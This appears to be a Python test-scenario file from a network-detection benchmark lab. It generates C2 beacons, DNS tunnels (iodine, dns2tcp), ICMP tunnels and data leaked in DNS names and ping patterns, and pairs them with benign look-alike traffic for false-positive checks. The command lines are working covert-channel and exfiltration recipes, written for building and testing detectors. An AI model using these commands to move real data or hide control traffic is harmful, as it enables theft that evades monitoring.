"""Beacons and tunnels, and honest programs that call home or fill DNS and ICMP."""

from benchmarks.site import services
from benchmarks.site.lab import Attack, Lab, repeat, situation
from benchmarks.site.network import bracketed
from benchmarks.site.services import TUNNEL_DOMAIN, TUNNEL_SERVER, VENDOR, write


def through_dns(site: Lab) -> Attack:
    return Attack("exfiltration", f"{site.gateway.addresses} {TUNNEL_SERVER}", site.laptop.addresses)


def send_data(address: str, rounds: int) -> str:
    """Random bytes to an echo service at the far end of a tunnel."""
    return f"({repeat(rounds, 'head -c 900 /dev/urandom | base64', 1)}; sleep 3) | socat - TCP:{address}"


@situation(4, 6, slow=True)
def keep_alive_beacon(site: Lab) -> Attack:
    """one connection to a bare address on port 4782 carries a short message every 8 s"""
    services.echo(site.internet, 4782)
    messages = repeat(25, "head -c 24 /dev/urandom | base64", 8)
    site.laptop.run(f"({messages}) | socat - TCP:{bracketed(site.cloud(66))}:4782", "^.{32}$", 25)
    return Attack("c2", site.cloud(66), site.laptop.addresses)


@situation(4, slow=True)
def polling_beacon(site: Lab) -> Attack:
    """HTTP to a bare address on port 8081, every 7 to 9 s"""
    poll = f"busybox wget -U Mozilla/4.0 -qO- http://{site.cloud(66)}:8081/status?id=7f3a"
    site.laptop.run(repeat(25, poll, "$((7 + RANDOM % 2)).$((RANDOM % 10))"), "power", 25)
    return Attack("c2", site.cloud(66), site.laptop.addresses)


@situation(4, slow=True)
def tls_beacon(site: Lab) -> Attack:
    """HTTPS to a bare address, with no server name, every 10 s"""
    site.laptop.run(repeat(20, f"curl -sk https://{site.cloud(66)}/status", 10), "power", 20)
    return Attack("c2", site.cloud(66), site.laptop.addresses)


@situation(4, 6)
def iodine_tunnel(site: Lab) -> Attack:
    """iodine carries 20 kB through the gateway's resolver, in NULL records over IPv4 and CNAME over IPv6"""
    far = site.outsider(53)
    far.serve(f"iodined -f -c -P secret 10.9.0.1 {TUNNEL_DOMAIN}", 53)
    services.echo(far, 7)
    record = "CNAME" if site.version == 6 else "NULL"
    site.laptop.start(f"iodine -f -r -T {record} -P secret {site.gateway.ip} {TUNNEL_DOMAIN}")
    site.laptop.run(
        f"until ip route | grep -q 10.9; do sleep 1; done; sleep 8; {send_data('10.9.0.1:7', 16)}",
        "^.{76}$",
        100,
    )
    return through_dns(site)


@situation(4)
def dns2tcp_tunnel(site: Lab) -> Attack:
    """dns2tcp carries 20 kB in TXT records"""
    far = site.outsider(53)
    services.echo(far, 7)
    settings = f"listen = {TUNNEL_SERVER}\ndomain = {TUNNEL_DOMAIN}\nresources = echo:127.0.0.1:7"
    far.serve(f"dns2tcpd -F -f {write('dns2tcpd.conf', settings)}", 53)
    site.laptop.serve(f"dns2tcpc -z {TUNNEL_DOMAIN} -r echo -l 7000 {site.gateway.ip}", 7000)
    site.laptop.run(send_data("127.0.0.1:7000", 16), "^.{76}$", 100)
    return through_dns(site)


@situation(4, slow=True)
def slow_leak_in_names(site: Lab) -> Attack:
    """a file leaves as hexadecimal in 100 look-ups of type A, one every 2 s"""
    services.dnsmasq(site.outsider(53), f"--address=/{TUNNEL_DOMAIN}/{site.cloud(66)}")
    name = f"$(od -An -N 28 -tx1 /dev/urandom | tr -d ' \\n').$n.{TUNNEL_DOMAIN}"
    site.laptop.run(repeat(100, f"busybox nslookup -type=a {name}", 2), site.cloud(66), 100)
    return through_dns(site)


@situation(4)
def icmp_tunnel(site: Lab) -> Attack:
    """ptunnel-ng carries 20 kB in echo messages"""
    far = site.outsider(66)
    services.echo(far, 7)
    far.start("ptunnel-ng -r127.0.0.1 -R7")
    site.laptop.serve(f"ptunnel-ng -p{far.ip} -l7000 -r127.0.0.1 -R7", 7000)
    site.laptop.run(f"sleep 2; {send_data('127.0.0.1:7000', 16)}", "^.{76}$", 100)
    return Attack("exfiltration", far.addresses, site.laptop.addresses)


@situation(6)
def leak_in_pings(site: Lab) -> Attack:
    """a file leaves as the patterns of 150 pings"""
    pattern = "$(od -An -N 16 -tx1 /dev/urandom | tr -d ' \\n')"
    site.laptop.run(repeat(150, f"ping -c 1 -p {pattern} {site.cloud(66)}", 0.2), "bytes from", 150)
    return Attack("exfiltration", site.cloud(66), site.laptop.addresses)


@situation(4, 6, slow=True)
def calling_home(site: Lab) -> None:
    """devices keep MQTT over TLS alive to a named cloud, poll its HTTPS and ping it, all like clockwork"""
    services.mqtt(site.internet)
    login = site.login.replace(site.server.ip, f"mqtt.{VENDOR}")
    alive = site.host(30).start(
        f"mosquitto_sub {login} -p 8883 --cafile tls.crt --insecure -k 10 -t a -d -W 200"
    )
    site.host(31).start(f"ping -q -i 5 {site.cloud(8)}")
    site.laptop.run(repeat(20, f"curl -sk{site.version} https://poll.{VENDOR}/status", 10), "power", 20)
    alive.wait("PINGREQ|PINGRESP|timed out|Timed out")


@situation(4, 6)
def pings_of_all_sorts(site: Lab) -> None:
    """ping with rising sizes to find the MTU, with fragments, ten a second, and from BusyBox and fping"""
    target = site.cloud(10)
    sizes = repeat(40, f"ping -c 1 -W 1 -M do -s $((1000 + n * 12)) {target}", 0.2)
    others = f"ping -c 10 -i 0.5 -s 4000 {target}; ping -c 150 -i 0.1 {target}; fping -c 10 {target}"
    site.laptop.run(f"{sizes}; {others}; busybox ping -c 5 {target}", "bytes from", 190)


@situation(4)
def busy_resolver_client(site: Lab) -> None:
    """a blocked name is retried 300 times, and 150 servers of a content network are looked up and used"""
    site.host(30).start(repeat(300, "busybox nslookup metrics.ads.example", 0.1))
    name = f"r$((n % 9))---sn-$((n * 7919 % 1000))x.video.{VENDOR}"
    site.laptop.run(repeat(150, f"busybox wget -qO- http://{name}/status", 0.2), "power", 150)


@situation(4, snap_length=512)
def backup_upload(site: Lab) -> None:
    """20 MB go up to a named cloud by HTTPS"""
    upload = f"curl -sk4 --http1.1 -H Expect: --limit-rate 1M -T /tmp/backup https://backup.{VENDOR}/store"
    site.laptop.run(
        f"truncate --size 20M /tmp/backup; {upload} -w '%{{http_code}} %{{size_upload}}'", "201 2"
    )
